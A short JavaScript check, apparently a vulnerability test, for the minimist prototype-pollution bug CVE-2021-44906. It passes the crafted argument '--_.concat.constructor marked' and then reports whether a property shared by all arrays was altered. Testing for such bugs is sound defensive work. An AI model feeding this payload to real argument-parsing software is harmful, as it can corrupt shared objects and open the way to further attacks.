// CVE-2021-44906: does an option change a function that all arrays share?
require("minimist")(["--_.concat.constructor", "marked"]);
console.log([].concat.constructor === Function ? "safe" : "VULNERABLE");
